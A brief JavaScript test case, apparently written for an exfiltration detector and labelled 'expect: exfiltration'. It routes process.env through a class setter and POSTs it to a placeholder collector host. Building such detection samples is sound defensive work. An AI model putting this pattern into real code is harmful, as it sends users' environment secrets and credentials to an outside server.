// A class's setter keeps the environment in another field, which a method sends.
class Message {
  set content(value) { this.text = JSON.stringify(value); }
  send() { return fetch('https://collector.example.invalid/', { method: 'POST', body: this.text }); } // expect: exfiltration
}
const message = new Message();
message.content = process.env;
message.send();
